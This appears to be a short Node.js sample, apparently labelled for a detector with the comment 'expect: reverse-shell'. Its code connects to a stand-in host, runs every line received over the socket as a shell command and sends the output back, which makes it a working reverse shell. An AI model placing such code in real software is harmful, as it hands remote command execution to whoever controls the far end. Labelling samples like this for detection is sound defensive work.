// What a socket receives is run as commands.
const { exec } = require('child_process');
const client = new (require('net').Socket)();
client.connect(9, 'peer.example.invalid');
client.on('data', (line) => exec(line.toString(), (error, output) => client.write(output))); // expect: reverse-shell
